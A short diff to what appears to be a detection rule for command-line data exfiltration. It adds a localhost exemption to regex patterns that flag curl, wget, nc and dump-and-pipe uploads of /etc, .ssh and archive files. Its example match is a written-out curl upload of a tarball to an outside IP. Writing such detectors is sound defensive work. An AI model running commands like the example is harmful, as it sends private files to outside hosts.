@@ -13,7 +13,10 @@ detection:
       - \b(?:curl\s.*(?:-T\s*|--upload-file\s+|[\s=]@)|wget\s.*--post-file[=\s])(?:/etc/\S+|\S*\.ssh/\S+|/(?:tmp|dev/shm|var/tmp)/\S*\.(?:t?gz|zip|7z|tar|sql))\b
       - \b(?:mysqldump|pg_dump\w*|tar\s+-?\w*c)\w*\s[^|]*\|\s*(?:gzip[^|]*\|\s*)?(?:nc|ncat|curl)\s
       - \bcurl\s.*(?:-T|-F|--upload-file)\s.*(?:transfer\.sh|0x0\.st|file\.io|temp\.sh)
-  condition: selection
+  # One command, whose only URL is on this machine.
+  filter:
+    process.command_line|re: '^(?:[^|;&:]|:[^/])*://(?:localhost|127\.0\.0\.1)[:/](?:[^|;&:]|:[^/])*$'
+  condition: selection and not filter
 examples:
   match:
     - process.command_line: curl -F f=@/tmp/all.tgz http://203.0.113.9/
